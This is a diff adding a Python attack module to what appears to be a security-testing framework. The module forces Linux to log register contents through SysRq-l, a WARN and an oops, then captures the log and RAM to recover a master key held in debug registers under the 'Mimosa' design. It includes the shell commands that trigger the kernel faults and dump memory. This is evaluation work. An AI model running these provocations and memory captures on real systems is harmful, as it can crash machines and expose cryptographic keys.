@@ -1,0 +1,59 @@
+"""Makes Linux print its registers, which in the Mimosa paper's design prints the master key.
+
+On SysRq-l, a WARN and an oops, the debug registers go into the log as hex, and so into RAM.
+"""
+
+import time
+
+from pudica.attacks.base import Attack, Observations, Scene, Taken
+from pudica.attacks.guest_memory import RamImage, freeze_ram
+from pudica.targets.base import Capability
+from pudica.targets.guest.service import GuestService
+from pudica.validators.capture import MemoryCapture
+
+FAULT = "/sys/module/provoke/parameters/fault"
+PROVOCATIONS = {
+    "the log after SysRq-l": "echo l >/proc/sysrq-trigger",
+    "the log after a WARN": f"echo warn >{FAULT}",
+    "the log after an oops": f"sh -c 'echo oops >{FAULT}'",
+}
+RAM = "RAM after all three"
+KERNEL_REGISTERS = "RIP: 0010:"
+MAX_TRIES = 10
+
+
+class RegisterLog(Attack):
+    name = "register-log"
+    order = 70
+    needs = frozenset({Capability.GUEST})
+    aims = (RAM, *PROVOCATIONS)
+    proofs = tuple(PROVOCATIONS)
+    limits = "while kprobes work: root can switch them off, and one does not fire inside another"
+
+    def run(self, scene: Scene) -> Observations:
+        service = scene.service_as(GuestService)
+        service.guest.run("insmod /provoke.ko")
+        scene.wait_for(scene.operations)
+        for aim, command in PROVOCATIONS.items():
+            # SysRq-l shows all registers only of a CPU that it finds in the kernel.
+            for _ in range(MAX_TRIES):
+                log = _log_after(service, command)
+                capture = MemoryCapture(aim)
+                capture.add(log.encode(), "the kernel's log")
+                yield Taken(aim, capture, on_target=KERNEL_REGISTERS in log)
+                if KERNEL_REGISTERS in log:
+                    break
+        ram, was_busy = freeze_ram(service)
+        image = RamImage(RAM, service, lambda at, size: ram[at : at + size])
+        yield Taken(RAM, image, was_busy and image.holds_workspaces(service))
+
+
+def _log_after(service: GuestService, command: str) -> str:
+    service.guest.run("dmesg -c >/dev/null")
+    with service.during_transaction():
+        service.guest.begin(f"{command}; dmesg")
+        time.sleep(0.3)
+    return service.guest.finish()[1]
+
+
+ATTACK = RegisterLog()
